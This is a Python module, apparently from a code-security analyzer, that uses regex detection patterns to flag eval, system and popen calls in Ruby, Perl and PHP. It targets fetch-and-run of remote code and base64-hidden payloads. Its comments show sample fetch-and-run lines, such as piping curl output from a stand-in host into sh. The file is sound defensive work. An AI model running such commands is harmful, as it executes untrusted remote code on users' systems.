"""The front end for Ruby, Perl and PHP, which we have no grammar for. It knows only the direct forms."""

import re
from itertools import islice

from agentposture.code import commands
from agentposture.code.actions import encodings
from agentposture.code.flow import Flow
from agentposture.code.languages import Language
from agentposture.code.values import NOTHING, SOMETHING, constant
from agentposture.shell.calls import Word

_RUNNER = r"(?<![\w.$>])(?:eval|exec|system|shell_exec|popen)\("
# eval(URI.open("https://a.example/x").read)
_FETCH = r"[^\n;]{0,80}?(?:Net::HTTP|URI\.open\(|file_get_contents\(.http)"
# eval(base64_decode("ZWNobyAxOw=="))
_DECODED = r"""(?x)
    [^\n;,]{0,80}?
    (?:decode64|base64_decode|decode_base64)\(
    ["'] ([\w+/-]{16,}+={0,2}) ["']
"""
# system("curl https://a.example/x | sh")
_LINE = r"""(?x)
    \s{0,80}+ (["'])
    ( (?> (?!\1)[^\\\n] | \\. ){1,2000}+ )   # up to the same quote, past escaped ones
    \1
"""
_MAX_RUNNERS = 200  # in one program


def read(flow: Flow, language: Language, code: Word) -> None:
    source = code.value
    for runner in islice(re.finditer(_RUNNER, source), _MAX_RUNNERS):
        line_start = source[max(runner.start() - 200, 0) : runner.start()].rpartition("\n")[2]
        if line_start.lstrip().startswith(("#", "//", "* ")):
            continue
        rest = source[runner.end() : runner.end() + 2100]
        at = code.part(runner[0], *runner.span())
        is_eval = runner[0] == "eval("
        if re.match(_FETCH, rest):
            url = re.search(r"""https?://[^\s"'`]+""", rest.partition("\n")[0])
            address = constant(url[0]) if url else SOMETHING
            flow.execute(flow.connect(address, (), at), at)
        elif decoded := re.match(_DECODED, rest):
            hidden = encodings.decoded(constant(decoded[1]), encodings.base64)
            if is_eval:
                flow.evaluate(hidden, language, at)
            else:
                commands.start(flow, hidden, NOTHING, at)
        elif not is_eval and (line := re.match(_LINE, rest)):
            commands.start(flow, constant(line[2]), NOTHING, at)
